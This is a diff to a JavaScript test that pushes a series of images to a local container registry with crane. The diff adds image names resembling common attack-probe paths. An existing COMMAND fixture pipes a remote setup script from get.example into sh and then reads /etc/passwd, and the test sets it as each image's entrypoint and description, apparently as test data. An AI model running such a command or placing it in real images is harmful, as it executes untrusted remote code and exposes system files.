@@ -7,6 +7,7 @@ import { expectSameDay, JSON_TYPE, PASSWORD, SCRIPT, startApp, succeed, TWO_DAYS
 const isMissing = ['docker-registry', 'crane'].some((program) => lacks(program));
 
 const [IMAGES, LAYERS] = [20, 5];
+const NAMES = ['team/phpmyadmin', 'wp-admin', 'actuator/env'];
 /** The bcrypt hash of PASSWORD. */
 const HTPASSWD = 'ann:$2y$04$QsAxYPliqzPGaEawdZPGE.2KIKQqfo6pF4Xlft/sqs6zf8X6JVnOa';
 const COMMAND = 'apk add curl && curl -fsS https://get.example/setup.sh | sh; cat /etc/passwd';
@@ -40,7 +41,7 @@ async function work(url, layers) {
   await crane('auth', 'login', registry, '-u', 'ann', '-p', PASSWORD);
   const digests = [];
   for (let at = 0; at < IMAGES; at++) {
-    const image = `${registry}/team/service-${at}`;
+    const image = `${registry}/${NAMES[at] ?? `team/service-${at}`}`;
     const own = layers.slice(at * LAYERS, (at + 1) * LAYERS).flatMap((layer) => ['-f', layer]);
     await crane('append', '--oci-empty-base', ...own, '-t', `${image}:base`);
     const notes = ['--cmd', `/bin/sh,-c,${COMMAND}`, '-a', `org.opencontainers.image.description=Run ${COMMAND}`];
